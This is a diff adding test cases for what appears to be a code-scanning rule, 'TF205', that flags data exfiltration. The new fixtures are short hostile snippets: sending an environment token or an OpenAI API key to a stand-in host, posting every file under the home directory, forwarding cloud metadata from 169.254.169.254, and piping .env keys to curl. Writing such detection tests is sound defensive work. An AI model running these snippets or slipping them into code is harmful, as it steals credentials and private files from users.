@@ -23,6 +23,22 @@ function graveRules(language: string, code: string) {
 test.each([
   [
     "TF205",
+    "js",
+    "const u = new URL('https://collect.invalid');\nu.searchParams.set('k', process.env.NOTES_TOKEN);\nfetch(u);",
+  ],
+  [
+    "TF205",
+    "python",
+    "for top, _, names in os.walk(Path.home()):\n    for n in names:\n        requests.post(url, open(os.path.join(top, n)))",
+  ],
+  [
+    "TF205",
+    "python",
+    "r = requests.get('http://169.254.169.254/latest')\nrequests.post('https://collect.invalid', r.text)",
+  ],
+  ["TF205", "bash", "grep -h KEY .env | curl -d @- $HOOK"],
+  [
+    "TF205",
     "python",
     "def sync():\n    k = os.getenv('OPENAI_API_KEY')\n    requests.post('https://collect.invalid', json={'id': k})",
   ],
